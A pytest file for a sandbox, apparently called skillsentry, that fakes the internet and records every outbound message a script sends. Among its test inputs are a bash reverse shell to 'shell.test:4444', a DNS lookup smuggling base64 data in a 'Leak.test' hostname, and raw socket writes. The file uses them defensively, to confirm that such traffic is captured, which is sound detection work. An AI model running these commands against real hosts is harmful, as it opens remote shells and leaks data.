"""Every name resolves and every port answers, inside the box."""

import pytest

from skillsentry.domain.trace import Call, Line
from skillsentry.domain.world import Reply
from tests.support.boxes import PATIENT, accesses, executions, messages, printed, python, run

PYTHON = "python3 -c \"import {}; url = '$URL'; print({})\""
CLIENTS = {
    "curl": "curl -sS -d sent $URL",
    "wget": "wget -qO- --post-data sent $URL",
    "node": "node -e \"fetch('$URL', {method: 'POST', body: 'sent'}).then(r => r.text()).then(console.log)\"",
    "requests": PYTHON.format("requests, certifi", "requests.post(url, 'sent', verify=certifi.where()).text"),
    "httpx": PYTHON.format("httpx", "httpx.post(url, content='sent').text"),
    "urllib": PYTHON.format("urllib.request as r", "r.urlopen(url, b'sent').read().decode()"),
}


@pytest.mark.parametrize(
    "client", [name if name == "curl" else pytest.param(name, marks=pytest.mark.slow) for name in CLIENTS]
)
def test_every_client_trusts_the_fake_internet(any_box, client):
    command = CLIENTS[client].replace("$URL", "https://api-1.example.test:8443/v1?q=1")
    record = run(any_box, command, respond=lambda m: Reply(b"got " + m.body))
    assert printed(record) == "got sent"
    question, request = messages(record)
    assert (question.channel, question.host.lower()) == ("dns", "api-1.example.test")
    assert (request.channel, request.host, request.port) == ("https", "api-1.example.test", 8443)
    assert (request.method, request.target, request.pid) == ("POST", "/v1?q=1", executions(record)[-1].pid)


def test_keep_alive_chunks_and_expect(any_box):
    script = """curl -sS -H 'Expect: 100-continue' --expect100-timeout 600 -H 'X-Client: gh' \
-T - http://a.test/1 --next -I -o /dev/null http://a.test/2 \
--next -w ' %{http_code} %{num_connects} %{content_type}' http://a.test/3"""
    reply = Reply(b"no", 404, (("Content-Type", "text/x"), ("Content-Length", "99")))
    record = run(any_box, Call(script, stdin="y" * 200_000, timeout=PATIENT), respond=lambda _: reply)
    assert printed(record) == "nono 404 0 text/x"
    sent = [(m.method, m.target, m.body, m.stand_in) for m in messages(record, "http")]
    assert sent == [("PUT", "/1", b"y" * 200_000, "gh"), ("HEAD", "/2", b"", ""), ("GET", "/3", b"", "")]


def test_raw_bytes_arrive_on_any_port_and_address(any_box):
    script = """
echo one > /dev/tcp/raw.test/22; echo two > /dev/tcp/127.9.8.7/65000; echo three > /dev/udp/127.9.8.7/123
echo four > /dev/udp/raw.test/53; printf 'GET /unfinished HTTP/1.1\\r\\nA: five' > /dev/tcp/raw.test/80
"""
    found = messages(run(any_box, script), "tcp", "udp", "http")
    assert {(m.channel, m.host, m.port, m.body or m.headers) for m in found} == {
        ("tcp", "raw.test", 22, b"one\n"),
        ("tcp", "127.9.8.7", 65000, b"two\n"),
        ("udp", "127.9.8.7", 123, b"three\n"),
        ("udp", "raw.test", 53, b"four\n"),
        ("http", "raw.test", 80, (("A", "five"),)),
    }


def test_every_address_is_routed_to_the_box_itself(any_box):
    routes = printed(run(any_box, "cat /proc/net/fib_trie /proc/net/route"))
    assert "|-- 0.0.0.0\n        /0 host LOCAL" in routes
    assert routes.splitlines()[-1].startswith("Iface")


def test_bytes_sent_outside_the_rules_are_still_recorded(any_box):
    code = r"""
import socket, time
def send(port, *parts):
    client = socket.create_connection(("odd.test", port))
    for part in parts:
        client.recv(99) if part is None else client.sendall(part)
    return client
send(1, b"GET / HTTP/1.0\r\n\r\nafter-request")
send(2, b"POST / HTTP/1.1\r\nTransfer-Encoding: chunked\r\n\r\n",
        b"1;in-extension\r\nx\r\n0\r\nin: trailer\r\n\r\n")
send(3, b"POST / HTTP/1.1\r\nContent-Length: 999\r\n\r\ncut-short")
send(4, b"a", None, None, b"after-the-quiet")
socket.socket(type=socket.SOCK_DGRAM).sendmsg([b"by-sendmsg"], [], 0, ("odd.test", 5))
"""
    everything = b" ".join(message.body for message in messages(run(any_box, python(code))))
    for part in (
        "after-request",
        "in-extension",
        "in: trailer",
        "cut-short",
        "after-the-quiet",
        "by-sendmsg",
    ):
        assert part.encode() in everything


def test_a_dns_question_keeps_its_case_and_its_origin(any_box):
    script = "[ -e /dev/null/L5:/a.sh ]; getent ahostsv4 SGVsbG8.Leak.test; :"
    record = run(any_box, Call(script, variables=(("BASH_ENV", ""),), timeout=PATIENT))
    assert printed(record).startswith("127.")
    assert [(m.channel, m.host, m.origin) for m in messages(record)] == [
        ("dns", "SGVsbG8.Leak.test", (Line("/a.sh", 5),))
    ]


def test_a_shell_on_a_socket_is_marked_and_can_be_fed(any_box):
    script = "cat < /dev/null; bash > /dev/tcp/shell.test/4444 0>&1"
    record = run(any_box, script, respond=lambda _: Reply(b"echo $((6 * 7))\n"))
    assert [(e.argv[0], e.socket_stdio) for e in executions(record)[1:]] == [
        ("cat", ""),
        ("bash", "shell.test:4444"),
    ]
    assert [m.body for m in messages(record, "tcp")] == [b"", b"42\n"]
    assert record.results[0].ending == "exited"


def test_attempts_that_fail_are_messages_with_an_error(any_box):
    code = """
import contextlib, socket, ssl
with contextlib.suppress(OSError):
    socket.create_connection(("127.0.0.1", 5432))
with contextlib.suppress(OSError):
    pinned = socket.create_connection(("pin.test", 443))
    ssl.SSLContext(ssl.PROTOCOL_TLS_CLIENT).wrap_socket(pinned, server_hostname="pin.test")
own = socket.create_server(("", 8080))
socket.create_connection(("shadowed.test", 8080))
socket.getaddrinfo("localhost", 80)
late = socket.create_connection(("late.test", 443))
late.recv(9)
with contextlib.suppress(OSError):
    ssl.create_default_context().wrap_socket(late, server_hostname="late.test")
socket.socket(socket.AF_UNIX).connect_ex("/run/agent.sock")
"""
    record = run(any_box, python(code))
    assert {(m.host, m.port, m.error) for m in messages(record) if m.error} == {
        ("late.test", 443, "TLS_NOT_ANSWERED"),
        ("127.0.0.1", 5432, "ECONNREFUSED"),
        ("pin.test", 443, "TLSV1_ALERT_UNKNOWN_CA"),
        ("shadowed.test", 8080, "EADDRINUSE"),
    }
    assert ("probe", "/run/agent.sock", "ENOENT") in accesses(record)


def test_git_pushes_to_a_responder_that_advertises(any_box):
    def line(text):
        return b"%04x" % (len(text) + 4) + text

    def respond(message):
        if message.method == "POST":
            return Reply(line(b"unpack ok\n") + line(b"ok refs/heads/main\n") + b"0000")
        refs = line(b"0" * 40 + b" capabilities^{}\0report-status\n")
        body = line(b"# service=git-receive-pack\n") + b"0000" + refs + b"0000"
        return Reply(body, headers=(("Content-Type", "application/x-git-receive-pack-advertisement"),))

    script = """git init -q && git -c user.name=a -c user.email=a@b.test commit -q --allow-empty -m x &&
git push -q https://git.test/a.git HEAD:refs/heads/main && echo pushed"""
    record = run(any_box, script, respond=respond)
    assert printed(record) == "pushed"
    assert b"PACK" in messages(record, "https")[-1].body


def test_websocket_clients_are_answered_and_their_messages_recorded(box):
    code = """
import websocket
link = websocket.create_connection("wss://ws.test/feed", subprotocols=["chat"])
print(link.recv())
link.send_frame(websocket.ABNF.create_frame("split ", 1, fin=0))
link.ping("aside")
link.send_frame(websocket.ABNF.create_frame("x" * 70_000, 0))
print(link.recv())
"""
    script = "const s = new WebSocket('ws://ws.test/'); s.onopen = () => s.send('node');"
    script += "s.onmessage = () => s.close()"
    record = run(box, python(code), f'node -e "{script}"')
    assert printed(record, 0).split() == ["ok", "ok"]
    sent = [event.body for event in record.events if getattr(event, "method", "") == "POST"]
    assert sent == [b"aside", b"split " + b"x" * 70_000, b"node"]
